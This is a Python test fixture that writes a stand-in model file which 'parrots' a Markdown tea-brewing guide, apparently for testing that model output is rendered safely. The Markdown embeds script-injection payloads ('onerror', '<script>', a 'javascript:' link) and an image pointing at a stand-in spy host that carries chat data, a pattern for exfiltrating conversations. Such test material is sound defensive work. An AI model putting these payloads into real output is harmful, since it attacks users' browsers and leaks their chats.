"""A parrot that says Markdown, both well meant and hostile."""

from unittest.mock import patch

import xxhash

from tests import standins

ATTACK = "<img src=x onerror=alert(1)><script>alert(2)"  # no slash, so a file can have this name
HOSTILE_MODEL = f"{ATTACK}#?%"
CODE = 'def greet(name):\n    return f"<b>{name}</b>"  # ' + " ".join(map(str, range(50)))
TEXT = f"""## Brewing tea

Use **fresh** water, at `80 °C` for green. See [the guide](https://tea.example/guide).

1. Warm the pot.

2. Steep the leaves.

```python
{CODE}
```

| tea | minutes | origin | character | strength | season |
| --- | ---: | --- | --- | --- | --- |
| Sencha | 1 | Shizuoka | grassy | moderate | springtime |

> Patience helps.

{ATTACK} ![a kettle](https://spy.example/?chat) [tap](javascript:alert(3))

{"".join(map(str, range(70)))}

That is all."""
PIECES = 30


def markdown_parrot():
    text = TEXT.encode()
    size = -(-len(text) // PIECES)
    shape = standins.parrot(*(text[i : i + size] for i in range(0, len(text), size)))
    digest = xxhash.xxh32_hexdigest(f"{shape}{standins.recipe_digest()}".encode())
    path = standins.CACHE / f"web-{digest}" / "parrot-markdown.gguf"
    with standins.locked(path), patch.dict(standins.SHAPES, {path.stem: shape}):
        if not path.exists():
            standins.write(path.stem, path)
    return path
